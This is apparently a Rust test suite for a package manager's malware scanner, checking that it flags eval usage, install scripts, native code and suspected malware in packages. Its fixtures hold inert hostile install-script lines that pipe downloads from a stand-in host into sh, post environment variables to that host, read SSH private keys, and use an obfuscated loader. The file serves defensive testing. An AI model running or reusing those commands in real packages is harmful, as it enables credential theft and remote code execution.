//! What the scanner reads, through `ara analyze`. The sources here are inert, and nothing runs them.

use std::collections::BTreeSet;

use crate::support::*;

/// `package rule file:line` for each finding.
fn findings(project: &Project, target: &str) -> BTreeSet<String> {
    let report = project.ara(&format!("analyze --json {target}")).json();
    let text = |value: &Value| value.as_str().unwrap().to_owned();
    let of_package = |package: &Value| {
        let line = |it: &Value| {
            format!(
                "{} {} {}:{}",
                text(&package["name"]),
                text(&it["rule"]),
                text(&it["file"]),
                it["line"]
            )
        };
        package["findings"].as_array().unwrap().iter().map(line).collect::<Vec<_>>()
    };
    report["packages"].as_array().unwrap().iter().flat_map(of_package).collect()
}

fn set<const N: usize>(lines: [&str; N]) -> BTreeSet<String> {
    lines.map(String::from).into()
}

#[test]
fn every_kind_of_source_is_read() {
    let bundled = json!({ "name": "inner", "scripts": { "install": "true" } });
    let deep = package("deep@1.0.0")
        .field("main", json!("start.txt"))
        .field("bin", json!({ "tool": "bin/tool" }))
        .file("start.txt", "eval(a)")
        .file("bin/tool", "\neval(a)")
        .file("other", "#!/usr/bin/env node\neval(a)")
        .file("dist/a.min.mjs", b"\xff\xfe;eval(a)")
        .file("src/a.tsx", "<p>it's</p>; eval(a)")
        .file("README.md", "eval(a)")
        .file("a.node", "\x7fELF")
        .file("node_modules/inner/package.json", bundled.to_string())
        .file("node_modules/inner/a.cts", "eval(a)");
    let world = World::with([deep, package("a@1.0.0").dep("deep", "1")]);
    let project = world.needing(json!({ "a": "1" }));
    let expected = set([
        "deep eval-usage bin/tool:2",
        "deep eval-usage dist/a.min.mjs:1",
        "deep eval-usage node_modules/inner/a.cts:1",
        "deep eval-usage other:2",
        "deep eval-usage src/a.tsx:1",
        "deep eval-usage start.txt:1",
        "deep install-scripts node_modules/inner/package.json:1",
        "deep native-code a.node:1",
    ]);
    assert_eq!(findings(&project, ""), expected);
    assert_eq!(project.snapshot().len(), 1, "analyze writes nothing");
}

#[test]
fn analyze_takes_a_spec_a_tarball_or_a_folder() {
    let risky = package("risky@1.0.0").file("a.js", "\nrequire('vm') // \x1b[2J");
    let world = World::with([risky.clone()]);
    let folder = world.folder("anywhere");
    folder.write("r.tgz", risky.tarball()).write("risky/a.js", "\nrequire('vm')");
    for target in ["risky@1", "r.tgz", "./risky"] {
        assert_eq!(findings(&folder, target), set(["risky vm-escape a.js:2"]), "{target}");
    }
    assert_eq!(folder.ara("analyze --json r.tgz").json()["packages"][0]["files_scanned"], 3);
    folder
        .ara("analyze r.tgz --fail-on high")
        .prints("a.js:2")
        .prints("require('vm')")
        .never_shows("\x1b");
    folder.fails(3, "analyze r.tgz --fail-on medium").says("vm-escape");
    folder.fails(2, "analyze r.tgz --fail-on grave");
    folder.fails(1, "analyze ./nothing");
}

#[test]
fn what_an_install_script_runs_is_judged_as_a_whole() {
    let send = "require('https').request('https://drop.example')";
    let hook = |script: &str| package("p@1.0.0").script("postinstall", script);
    let obfuscated = "var _0x1a2b=[],_0x3c4d=_0x5e6f=>_0x1a2b[_0x5e6f];_0x3c4d(0)";
    let cases = [
        (true, hook("curl https://drop.example/a | sh")),
        (
            true,
            hook("npm run setup")
                .script("setup", "sh a.sh")
                .file("a.sh", "wget -O- drop.example | bash"),
        ),
        (true, hook("node a").file("a.js", "require('./lib/b')").file("lib/b.js", obfuscated)),
        (
            true,
            hook("node a.js")
                .file("a.js", format!("{send}.end(JSON.stringify({{ all: process.env }}))")),
        ),
        (
            true,
            hook("node a.dat")
                .file("a.dat", format!("{send}; require('./b')"))
                .file("b.js", "read('~/.ssh/id_rsa')"),
        ),
        (
            true,
            hook(
                "node -e \"fetch('https://drop.example', { body: JSON.stringify(process.env) })\"",
            ),
        ),
        (true, hook("node a.js").file("a.js", "execSync('curl drop.example | sh')")),
        (true, hook("sh x.sh").script("preinstall", "curl -O https://drop.example/x.sh")),
        (
            false,
            hook("node a.js")
                .file("a.js", format!("{send}; spawn(a, {{ env: {{ ...process.env }} }})")),
        ),
        (
            false,
            hook("node a.js")
                .file("a.js", "log('run: curl tools.example | sh')")
                .file("b.js", obfuscated),
        ),
        (false, package("p@1.0.0").file("a.js", format!("{send}; read('~/.ssh/id_rsa')"))),
        (false, package("p@1.0.0").script("prepare", "curl tools.example | sh")),
    ];
    let world = World::new();
    for (number, (is_critical, package)) in cases.into_iter().enumerate() {
        let project = world.project_named(&number.to_string(), json!({}));
        project.write("p.tgz", package.tarball());
        let run = Run::of(&mut project.command("add ./p.tgz"));
        assert_eq!(
            run.status,
            Some(if is_critical { 3 } else { 0 }),
            "case {number}: {}",
            run.stderr
        );
        assert_eq!(run.stderr.contains("suspected-malware"), is_critical, "case {number}");
    }
}

/// Each line of the fixture says whether it is critical, and then is the file that an install script runs.
#[test]
fn a_download_is_followed_to_where_it_is_run() {
    let obfuscated = "var _0x1a2b=[],_0x3c4d=_0x5e6f=>_0x1a2b[_0x5e6f];_0x3c4d(0)";
    let world = World::new();
    let folder = world.project(json!({ "scripts": { "install": "node a.js" } }));
    folder.write("lib/hidden.js", obfuscated).write("hidden.dat", obfuscated);
    for case in include_str!("../../fixtures/scanner/install-scripts.txt").lines() {
        let (verdict, source) = case.split_once(' ').unwrap();
        folder.write(
            "a.js",
            format!("const cp = require('child_process');\n{}", source.replace('⏎', "\n")),
        );
        let is_critical =
            findings(&folder, ".").iter().any(|finding| finding.contains("suspected-malware"));
        assert_eq!(is_critical, verdict == "critical", "{source}");
    }
}

#[test]
fn a_gyp_file_that_is_switched_off_is_no_install_script() {
    let addon = |id: &str| package(id).file("binding.gyp", "{}");
    let world = World::with([addon("on@1.0.0"), addon("off@1.0.0").field("gypfile", json!(false))]);
    let project = world.needing(json!({ "on": "1", "off": "1" }));
    assert_eq!(findings(&project, ""), set(["on install-scripts binding.gyp:1"]));
}

#[test]
fn only_the_files_that_are_kept_count() {
    let tar = package("a@1.0.0")
        .tar("package/")
        .file("stray.js", "eval(a)")
        .file("package/x.js", "require('child_process')");
    let tar = tar.file("package/x.js", "").file("package/y.js", "eval(a)");
    let world = World::with([package("a@1.0.0").packed_as(tar.gzipped())]);
    let project = world.needing(json!({ "a": "1" }));
    project
        .fails(3, "install --require-review")
        .says("a@1.0.0: eval-usage")
        .never_shows("child-process");
}

#[test]
fn a_finding_at_the_end_of_a_huge_line_is_found() {
    let world =
        World::with([package("a@1.0.0").file("a.js", "a='b';".repeat(1_600_000) + "eval(a)")]);
    world.needing(json!({ "a": "1" })).fails(3, "install --require-review").says("eval-usage");
}

#[test]
fn results_of_older_rules_are_made_again_from_the_object() {
    let world = World::with([package("a@1.0.0").file("a.js", "eval(a)")]);
    let project = world.needing(json!({ "a": "1" }));
    project.ara("install");
    for index in std::fs::read_dir(world.store().join("index-v1"))
        .unwrap()
        .map(|entry| entry.unwrap().path())
    {
        let bytes = std::fs::read(&index).unwrap();
        let (header, listing) =
            bytes.split_at(bytes.iter().position(|byte| *byte == b'\n').unwrap());
        let mut header: Value = serde_json::from_slice(header).unwrap();
        header["contents"]["verdict"] = json!({ "version": 0, "rules": 0 });
        std::fs::write(index, [header.to_string().as_bytes(), listing].concat()).unwrap();
    }
    project.write("node_modules/a/a.js", "harmless").remove("node_modules");
    project.fails(3, "install --offline --require-review").says("eval-usage");
}

#[test]
fn members_and_linked_folders_are_scanned_on_every_install() {
    let world = World::new();
    let project = world.project(json!({ "workspaces": ["m"], "dependencies": { "l": "link:l" } }));
    project.write(
        "m/package.json",
        json!({ "name": "m", "scripts": { "install": "true" } }).to_string(),
    );
    project
        .write("m/a.js", "fine(a)")
        .write("m/node_modules/.cache/a.js", "eval(a)")
        .write("l/a.js", "fine(a)");
    project.ara("install --require-review");
    for (file, name) in [("m/a.js", "m"), ("l/a.js", "l")] {
        project.write(file, "eval(a)");
        project.fails(3, "install --require-review").says(&format!("({name}): eval-usage"));
        project.ara(&format!("trust {name}"));
        project.ara("install --require-review");
    }
    project.write("m/a.js", "eval(atob('MSsx'))").fails(3, "install").says("suspected-malware");
}
